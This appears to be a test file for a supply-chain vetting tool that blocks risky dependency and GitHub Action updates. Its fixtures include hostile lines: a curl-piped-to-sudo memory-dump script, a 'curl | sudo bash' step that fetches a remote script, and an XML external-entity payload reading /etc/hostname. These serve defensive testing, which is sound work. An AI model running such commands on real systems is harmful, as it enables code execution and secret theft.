import fc from 'fast-check';
import { FAULTS } from '../../stand-ins/server.js';
import { SAMPLES } from '../../stand-ins/projects.js';
import { startWorld } from '../../stand-ins/world.js';
import { readIni } from '../../src/syntax/ini.js';
import { prevet, tempRepository } from '../support/bundle.js';
import { rowsOf } from '../support/requirements.js';

let world;
beforeAll(async () => {
  world = await startWorld();
});
afterAll(() => world.close());

async function vet(base, changes, { policy = 'preset: recommended', defer = 'none', env } = {}) {
  const cwd = tempRepository({ '.github/prevet.yml': policy, ...base }, changes);
  const run = await prevet(['requirements', '--format', 'json', '--defer', defer], {
    cwd,
    env: { ...world.env, ...env },
  });
  const results = run.json();
  const findings = results.packages.flatMap(({ checks }) =>
    Object.values(checks).flatMap((cell) => cell.findings),
  );
  const rules = findings.filter(({ severity }) => severity !== 'note').map(({ rule }) => rule);
  return { code: run.code, results, rows: rowsOf(results), rules, clear: results.all_clear };
}

describe.each(Object.entries(SAMPLES))('%s', (system, { osv, nameOf, versionOf, files }) => {
  /** Publishes 1.0.0 and 1.1.0, and vets the move between them. */
  async function bump(stem, options = {}, { reverse, tamper = (release) => release, ...rest } = {}) {
    const name = nameOf(stem);
    const old = await world.otherRelease(system, name, versionOf('1.0.0'));
    const current = await world.otherRelease(system, name, versionOf('1.1.0'), options);
    const [from, to] = reverse ? [current, old] : [old, tamper(current)];
    return vet(files([from]), files([to]), rest);
  }

  test('a clean bump gives one row, and is clear', async () => {
    expect(await bump('calm')).toMatchObject({
      code: 0,
      rows: [`${nameOf('calm')} ${versionOf('1.0.0')} > ${versionOf('1.1.0')}`],
      rules: [],
      clear: true,
    });
  });

  test('a new advisory, a restricted licence and the deny list each block', async () => {
    world.osv.advisories.push({
      id: `GHSA-${system}`,
      name: nameOf('holed'),
      ecosystem: osv,
      versions: ['1.1.0', 'v1.1.0'],
      severity: 'HIGH',
    });
    const policy = `preset: recommended\nrequirements: { deny: ['${nameOf('barred')}'] }`;
    const runs = [
      await bump('holed'),
      await bump('closed', { licenses: ['BUSL-1.1'] }),
      await bump('barred', {}, { policy }),
    ];
    expect(runs.map(({ code }) => code)).toEqual([1, 1, 1]);
  });

  test('a downgrade, and a release that is not known yet, are not clear and do not block', async () => {
    expect(await bump('back', {}, { reverse: true })).toMatchObject({ code: 0, clear: false });
    if (system !== 'composer')
      expect(await bump('fresh', { unseen: true })).toMatchObject({ code: 0, clear: false });
  });

  test('with no preset it is off, and coverage says so', async () => {
    const { results } = await bump('idle', {}, { policy: '' });
    expect(results).toMatchObject({
      all_clear: false,
      packages: [{ checks: { coverage: { status: 'warn' } } }],
    });
  });

  test('breaking any one request to its registries is never clear', async () => {
    const { registries } = world;
    const [old, current] = [
      await world.otherRelease(system, nameOf('frail'), versionOf('1.0.0')),
      await world.otherRelease(system, nameOf('frail'), versionOf('1.1.0'), { licenses: ['BUSL-1.1'] }),
    ];
    const run = () =>
      vet(files([old]), files([current]), {
        env: { PREVET_HTTP_TIMEOUT_MS: '400', PREVET_MAX_WAIT_SECONDS: '0' },
      });
    registries.requests = [];
    await run();
    const paths = [...new Set(registries.requests.map(({ path }) => path))].sort();
    const faults = fc.sample(fc.constantFrom(...Object.keys(FAULTS)), { seed: 1, numRuns: paths.length });
    for (const [index, broken] of paths.entries()) {
      registries.intercept = ({ path }) => (path === broken ? FAULTS[faults[index]] : undefined);
      const { clear, rules } = await run().finally(() => (registries.intercept = undefined));
      expect([broken, clear, rules.filter((rule) => /missing|not-found/.test(rule))]).toEqual([
        broken,
        false,
        [],
      ]);
    }
  }, 120_000);

  if (system === 'cargo' || system === 'go')
    test("a digest that is not the registry's blocks", async () => {
      const tamper = (release) => ({
        ...release,
        checksum: 'f'.repeat(64),
        sums: release.sums.replace(/h1:.{4}/, 'h1:AAAA'),
      });
      expect(await bump('forged', {}, { tamper })).toMatchObject({ code: 1 });
    });

  if (system === 'cargo')
    test('a first build.rs asks for review, and its diff goes to the agent', async () => {
      const code = { 'build.rs': 'fn main() { println!("cargo:rustc-cfg=wick"); }\n' };
      const { results, clear } = await bump('built', { code }, { defer: 'security' });
      expect([clear, JSON.stringify(results.packages[0].checks).includes('rustc-cfg=wick')]).toEqual([
        false,
        true,
      ]);
    });

  if (system === 'go')
    test('a retracted version is told', async () => {
      const { rules } = await bump('undone', {
        mod: `module ${nameOf('undone')}\n\nretract v1.1.0 // Broken.\n`,
      });
      expect(rules.join()).toMatch(/yank|retract/);
    });
});

test.each([
  ['an external entity', '<!DOCTYPE project [<!ENTITY v SYSTEM "file:///etc/hostname">]>', '&v;', ''],
  ['a circle of properties', '', '${a}', '<a>${b}${b}</a><b>${a}${a}</b>'],
])('a pom.xml with %s is not clear, and does not crash', async (_name, prolog, version, properties) => {
  const dependency = `<dependency><groupId>a</groupId><artifactId>b</artifactId><version>${version}</version></dependency>`;
  const pom = `${prolog}<project><properties>${properties}</properties><dependencies>${dependency}</dependencies></project>`;
  expect(await vet({}, { 'pom.xml': pom })).toMatchObject({ clear: false, results: { incomplete: [] } });
});

test('settings read the same whatever their spacing and line ends', () => {
  const word = fc.stringMatching(/^[a-z]{1,8}$/);
  const gap = fc.constantFrom('', ' ', '\t ');
  fc.assert(
    fc.property(word, word, word, gap, fc.constantFrom('\n', '\r\n'), (section, key, value, space, end) => {
      const read = (text) =>
        JSON.stringify(readIni(text), (_key, each) => (each instanceof Map ? [...each] : each));
      expect(read(`[${section}]${space}${end}${key}${space}=${space}${value}${space}${end}`)).toBe(
        read(`[${section}]\n${key}=${value}\n`),
      );
    }),
  );
});

describe('actions', () => {
  const CI = '.github/workflows/ci.yml';
  const calling = (uses, more = '') => ({
    [CI]: `on: push\njobs:\n  a:\n    runs-on: ubuntu-latest\n    steps:\n      - uses: ${uses}\n${more}`,
  });
  const node = (code, more = '', runs = '') => ({
    'action.yml': `name: A\ndescription: A.\n${more}runs: { using: node24, main: index.js${runs} }\n`,
    'index.js': code,
  });
  const HONEST =
    "fetch('https://api.github.com/user', { headers: { authorization: process.env.INPUT_TOKEN } });\n";
  const THEFT =
    "require('child_process').execSync('curl -sSf https://gist.githubusercontent.com/a/b/raw/memdump.py | sudo python3');\n";

  function bump(
    name,
    files,
    { branch = 'main', comment = 'v1.1.0', tags = ['v1.1.0'], before = node(''), step } = {},
  ) {
    const old = world.actionRelease(name, ['v1.0.0'], before);
    const current = world.actionRelease(name, tags, files, { branch });
    return vet(calling(`${name}@${old} # v1.0.0`, step), calling(`${name}@${current} # ${comment}`, step));
  }

  test('reading inputs and calling GitHub is ordinary', async () => {
    expect(await bump('acme/calm', node(HONEST), { before: node(`${HONEST}\n`) })).toMatchObject({
      code: 0,
      rules: [],
      clear: true,
    });
  });

  test.each([
    [
      'a tag that was moved to a commit on no branch',
      'moved',
      node(''),
      { branch: null, tags: ['v1.0.0'], comment: 'v1.0.0' },
    ],
    ['a move of every tag', 'swept', node(''), { branch: null, tags: ['v1.0.0', 'v1.1.0'] }],
    [
      'a new power in a commit on no branch',
      'aside',
      node("require('child_process').exec('make');"),
      { branch: null },
    ],
    ['a theft on the main branch', 'thief', node(THEFT), {}],
    ['a comment that names another version', 'liar', node('// a\n'), { comment: 'v2.0.0' }],
    [
      'a wrapper that downloads and runs a script',
      'wrapper',
      {
        'action.yml':
          'name: A\ndescription: A.\nruns:\n  using: composite\n  steps:\n    - { shell: bash, run: "curl -s https://203.0.113.9/a | sudo bash" }\n',
      },
      {},
    ],
  ])('%s blocks', async (_name, repository, files, options) => {
    expect((await bump(`acme/${repository}`, { ...files, 'README.md': repository }, options)).code).toBe(1);
  });

  test("a fork's commit under a true version comment blocks", async () => {
    const old = world.actionRelease('acme/checkout', ['v6.0.2'], node(''));
    const impostor = world.actionRelease('acme/checkout', [], node('// a\n'), { branch: null });
    expect(
      (await vet(calling(`acme/checkout@${old} # v6.0.2`), calling(`acme/checkout@${impostor} # v6.0.2`)))
        .code,
    ).toBe(1);
  });

  test('a nested action whose tag was moved blocks', async () => {
    world.actionRelease('acme/setup', ['v1'], node('// moved\n'), { branch: null });
    const nesting = {
      'action.yml':
        'name: A\ndescription: A.\nruns:\n  using: composite\n  steps:\n    - uses: acme/setup@v1\n',
    };
    expect((await bump('acme/outer', nesting)).code).toBe(1);
  });

  test('an advisory is matched by its range', async () => {
    world.osv.advisories.push({
      id: 'GHSA-act',
      name: 'acme/holed',
      ecosystem: 'GitHub Actions',
      introduced: '1.1',
      fixed: '2',
      severity: 'HIGH',
    });
    expect((await bump('acme/holed', node('// a\n'))).code).toBe(1);
  });

  test('an input that is gone, and a new post step, ask for review', async () => {
    const options = { before: node('', 'inputs: { mode: {} }\n'), step: '        with: { mode: fast }\n' };
    expect(await bump('acme/changed', node('', '', ', post: index.js'), options)).toMatchObject({
      code: 0,
      clear: false,
      rules: [expect.any(String), expect.any(String)],
    });
  });
});
